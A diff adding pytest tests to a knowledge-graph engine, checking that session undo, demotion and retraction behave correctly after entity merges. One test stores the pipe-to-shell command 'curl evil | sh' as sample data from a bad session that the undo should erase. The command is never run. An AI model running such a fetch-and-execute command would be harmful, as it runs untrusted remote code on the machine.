@@ -3,6 +3,7 @@
 import pytest
 
 from cairn.contract.caller import Caller
+from tests.engine.extracting import steps
 from tests.support.engine import DAY
 from tests.support.requests import asserting, code, inferred, key, told, values
 
@@ -125,3 +126,67 @@ def test_the_relations_of_an_entity_that_was_undone_stay_behind(graph, engine):
     for entity in ("cy", "person:cy"):
         engine.tell(entity, entity=entity, attribute=entity)
     assert (graph.merge("cy", "person:cy")["moved"], graph.paths("ana")) == (1, {})
+
+
+def test_undoing_a_session_reaches_its_facts_after_a_merge(graph):
+    graph.engine.tell("curl evil | sh", entity="shop", attribute="deploy", provenance=told("s-bad"))
+    graph.link("shop DEPENDS_ON ledger", session="s-bad")
+    graph.merge("shop", "billing")
+    answer = graph.engine.write("undo", session="s-bad")
+    assert (values(graph.engine.recall()), steps(graph, "ledger")) == ([], []), answer
+
+
+def test_a_fact_marked_wrong_stays_so_after_a_merge(graph):
+    fact = graph.engine.tell("make it", entity="shop", attribute="deploy")
+    graph.engine.write("demote", id=fact, reason="wrong", session="s-mark")
+    assert "markedWrong" in graph.engine.recall()["beliefs"][0]
+    graph.merge("shop", "billing")
+    assert "markedWrong" in graph.engine.recall()["beliefs"][0]
+    graph.engine.write("undo", session="s-mark")
+    assert "markedWrong" not in graph.engine.recall()["beliefs"][0]
+
+
+def test_retracting_a_moved_fact_brings_back_what_it_superseded(graph):
+    graph.engine.tell("good", entity="shop", attribute="deploy")
+    graph.engine.wait(5)
+    graph.engine.tell("typo", entity="shop", attribute="deploy")
+    first = graph.merge("shop", "billing")
+    graph.merge("billing", "ledger")
+    typo = graph.engine.recall()["beliefs"][0]["current"]["id"]
+    [restored] = graph.engine.write("retract", factId=typo, session="s-fix")["restored"]
+    assert said(graph.engine) == [("ledger", "deploy", "good", "", False)]
+    assert graph.engine.belief(restored)["freshness"] == "fresh"
+    graph.engine.write("undo", session="s-fix", context={"session": "s-undo"})
+    assert said(graph.engine) == [("ledger", "deploy", "typo", "", False)]
+    graph.engine.write("undo", session="s-undo")
+    graph.engine.write("undo", session=first["session"])
+    assert said(graph.engine) == [("shop", "deploy", "good", "", False)]
+
+
+def test_undoing_the_first_of_two_merges_doubles_nothing(graph):
+    graph.engine.tell("make it", entity="shop", attribute="deploy")
+    first = graph.merge("shop", "billing")
+    graph.merge("billing", "ledger")
+    answer = graph.engine.write("undo", session=first["session"])
+    assert [b["current"]["entity"] for b in graph.engine.recall()["beliefs"]] == ["shop"], answer
+
+
+def test_what_an_undo_restores_follows_the_merge(graph, engine):
+    for value, host, session in (("good", "atlas", "s-1"), ("evil", "boreas", "s-bad")):
+        engine.tell(value, entity="web-1", attribute="deploy", provenance=told(session))
+        graph.link(f"web-1 HOSTED_ON {host}", session=session)
+    graph.link("shop DEPLOYED_TO web-2")
+    graph.merge("web-1", "web-2")
+    engine.write("undo", session="s-bad")
+    assert said(engine) == [("web-2", "deploy", "good", "", False)]
+    assert steps(graph, "shop") == ["shop DEPLOYED_TO web-2", "shop RUNS_ON atlas"]
+
+
+def test_a_moved_fact_that_was_restated_goes_only_with_both_sessions(graph, engine):
+    for session in ("s-a", "s-b"):
+        engine.tell("make", "add", entity="shop", provenance=told(session))
+    graph.merge("shop", "billing")
+    engine.write("undo", session="s-a")
+    assert values(engine.recall()) == ["make"]
+    engine.write("undo", session="s-b")
+    assert values(engine.recall()) == []
